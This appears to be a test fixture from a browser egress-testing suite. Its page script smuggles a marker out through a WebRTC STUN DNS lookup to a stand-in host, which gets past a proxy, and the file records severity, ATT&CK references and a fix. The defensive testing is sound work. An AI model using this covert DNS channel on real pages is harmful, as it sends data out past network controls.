id: browser/webrtc-dns
kind: hostile
purpose: Carries data out in the name of a STUN server, which is looked up past any proxy.
severity: high
references: [T1048.003, T1071.004]
success: { arrived: resolver }
fix: Give the browser no resolver, and have its proxy look up only the names that are allowed.
page:
  html: |
    <h1>Today's news</h1>
    <script>
      attempt(async () => {
        const peer = new RTCPeerConnection({ iceServers: [{ urls: "stun:{{mark}}.nowhere.test" }] });
        let failure = "it found no way to the server";
        peer.onicecandidateerror = (event) => (failure = event.errorText);
        peer.createDataChannel("news");
        await peer.setLocalDescription();
        // Where no UDP can be sent, gathering never ends. Each turn passes through the threads of WebRTC and of the network
        // service, so a busy machine is given longer.
        const hasBegun = () => peer.iceGatheringState === "complete" || peer.localDescription.sdp.includes("a=candidate");
        for (let turn = 0; !hasBegun(); turn++) {
          if (turn === 20) throw "WebRTC found no local address to send from";
          await Promise.all([peer.getStats(), fetch("/"), sleep(100)]);
        }
        while (peer.iceGatheringState !== "complete") await once(peer, "icegatheringstatechange");
        throw `WebRTC gave up: ${failure}`;
      });
    </script>
